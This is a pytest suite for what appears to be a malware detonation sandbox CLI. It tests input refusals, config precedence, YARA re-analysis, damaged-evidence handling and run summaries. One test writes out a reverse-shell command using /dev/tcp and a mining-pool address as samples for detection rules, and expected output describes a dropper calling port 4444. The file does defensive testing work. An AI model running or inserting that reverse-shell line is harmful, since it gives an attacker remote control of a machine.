"""The command line: refusals, settings, doctor and analyse."""
import json
import os
import re
import shutil
from pathlib import Path

import pytest

from appliance import SOURCES

pytestmark = pytest.mark.any_engine
SAMPLE = str(SOURCES / "dropper.sh")


def check_refusal(result, reason):
    assert (result.returncode, result.stdout) == (2, "")
    assert result.stderr.count("\n") == 1 and reason in result.stderr


@pytest.mark.parametrize("arguments, reason", [
    (["run", "absent"], "cannot read absent: No such file or directory"),
    (["run", "two\nlines"], "cannot read two\\x0alines"),
    (["run", "empty"], "empty is empty"),
    (["run", "pipe"], "pipe is empty"),
    (["run", "."], ". is a folder, not a file"),
    (["run", "/dev/zero"], "too large"),
    (["run"], "usage: detonator run FILE"),
    (["run", SAMPLE, "word"], "usage: detonator run FILE|URL [-- ARG...]"),
    (["run", SAMPLE, "-x"], "the sample's own arguments follow --"),
    (["run", SAMPLE, "--timeout"], "--timeout needs a value"),
    (["run", SAMPLE, "--timeout", "soon"], '--timeout is "soon"'),
    (["run", SAMPLE, "--net", "wide-open"], "must be air-gapped, simulated, host-only or full"),
    (["run", SAMPLE, "--image", "../server"], 'there is no image "../server"'),
    (["run", SAMPLE, "--with", SAMPLE], "two files are named dropper.sh"),
    (["run", SAMPLE, "--yara", "absent"], "cannot read absent"),
    (["run", SAMPLE, "--yara", "."], "holds no .yar or .yara file"),
    (["run", SAMPLE, "--out", "empty"], "cannot write in empty"),
    (["analyse", "."], "is not a finished run"),
    (["explode"], 'there is no command "explode"'),
])
def test_bad_input_is_refused_in_one_line(appliance, arguments, reason):
    appliance.file("empty", "")
    os.mkfifo(appliance.scratch / "pipe")
    check_refusal(appliance.call(*arguments), reason)


def test_a_run_is_never_written_over(appliance, dropper_run):
    before = (dropper_run.folder / "run.json").read_bytes()
    check_refusal(appliance.call("run", SAMPLE, "--out", dropper_run.folder), "already holds run.json")
    assert (dropper_run.folder / "run.json").read_bytes() == before


def test_kvm_is_refused_without_the_processor_flag(appliance):
    if re.search(r"^flags.* (vmx|svm)\b", Path("/proc/cpuinfo").read_text(), re.MULTILINE):
        pytest.skip("this processor has the flag")
    check_refusal(appliance.call("run", SAMPLE, "--engine", "kvm"), "neither the vmx nor the svm flag")


def test_help_and_version(appliance):
    assert re.fullmatch(r"detonator \d+\.\d+\.\d+\n", appliance.call("--version").stdout)
    assert all(word in appliance.call("--help").stdout for word in ("run FILE", "analyse", "image build", "doctor"))
    assert "--guest-time SECONDS" in appliance.call("run", "--help").stdout


def test_flags_come_before_variables_and_variables_before_the_file(appliance):
    appliance.file("detonator.conf", "timeout = file\n")
    home = {"DETONATOR_HOME": str(appliance.scratch)}
    check_refusal(appliance.call("run", SAMPLE, **home), 'detonator.conf, line 1: timeout is "file"')
    check_refusal(appliance.call("run", SAMPLE, **home, DETONATOR_TIMEOUT="variable"), 'TIMEOUT is "variable"')
    check_refusal(appliance.call("run", SAMPLE, "--timeout=flag", **home, DETONATOR_TIMEOUT="1"), 'is "flag"')


def test_a_missing_image_names_the_command_that_builds_it(appliance):
    result = appliance.call("run", SAMPLE, DETONATOR_HOME="new")
    assert result.returncode == 3 and "run: detonator image build server" in result.stderr


def test_doctor_passes_a_sound_installation(appliance):
    result = appliance.call("doctor")
    assert result.returncode == 0 and "ok    snapshot  its hashes are right" in result.stdout


@pytest.fixture
def copied_run(appliance, dropper_run):
    return shutil.copytree(dropper_run.folder, appliance.scratch / "copy", ignore=shutil.ignore_patterns("report.*"))


def test_analyse_needs_only_the_folder(appliance, dropper_run, copied_run):
    assert appliance.call("analyse", copied_run, DETONATOR_HOME="/nonexistent").returncode == 0
    for name in "report.json", "report.html":
        assert (copied_run / name).read_bytes() == (dropper_run.folder / name).read_bytes()


def test_analyse_applies_new_rules_and_names_a_broken_file(appliance, copied_run):
    (appliance.scratch / "rules").mkdir()
    appliance.file("rules/broken.yar", "rule A {\n condition: nonsense }")
    appliance.file("rules/empty.yar", "")
    appliance.file("rules/GOOD.YAR", '\ufeffrule A {\r\n meta: level = "High"\r\n'
                                     ' strings: $a = "second stage" condition: $a }\r\n')
    run = appliance.analyse(copied_run, "--yara", "rules")
    assert [(match["rule"], match["where"]) for match in run.report["yara"]] == [
        ("A", "sample"), ("A", "memory"), ("A", "dropped")]
    assert (run.verdict, run.report["verdict"]["score"]) == ("malicious", 9)
    assert "rules/broken.yar, line 2" in run.progress and "rules/empty.yar is empty" in run.progress


def test_built_in_rules_match(appliance):
    run = appliance.shell("# bash -i >& /dev/tcp/192.0.2.1/1\n# stratum+tcp://pool.test:3333")
    assert {match["rule"] for match in run.report["yara"]} == {"Reverse_Shell_Command", "Mining_Pool_Address"}


def test_damaged_evidence_is_never_called_clean(appliance, copied_run):
    events = copied_run / "events.jsonl"
    events.write_bytes(events.read_bytes()[:-20])
    os.truncate(copied_run / "capture.pcap", 30)
    run = appliance.analyse(copied_run, "--silence", "back_door_port")
    assert (run.verdict, run.run["events_lost"], len(run.processes)) == ("inconclusive", 1, 7)
    assert "capture.pcap is damaged" in run.run["truncated"][0]


def test_a_later_format_is_refused(appliance, copied_run):
    record = json.loads((copied_run / "run.json").read_text())
    (copied_run / "run.json").write_text(json.dumps({**record, "format": 99}))
    check_refusal(appliance.call("analyse", copied_run), "has format 99")


def test_nothing_in_a_run_is_executable(dropper_run):
    files = [path for path in dropper_run.folder.rglob("*") if path.is_file()]
    assert sorted(re.sub("[0-9a-f]{64}", "HASH", str(path.relative_to(dropper_run.folder))) for path in files) == [
        "capture.pcap", "console.log", "dropped/HASH", "events.jsonl", "input/sample", "memory/HASH", "report.html",
        "report.json", "run.json"]
    assert not any(path.stat().st_mode & 0o111 for path in files)


def test_the_summary_tells_the_story(dropper_run):
    for line in ["  /bin/sh /tmp/dropper.sh -x  [exit 7]", "    /bin/sh stage/payload 'two words' -x",
                 "  /tmp/stage/part  create, write, rename", "  tcp 192.0.2.10 port 4444  no_answer"]:
        assert line in dropper_run.summary.splitlines()
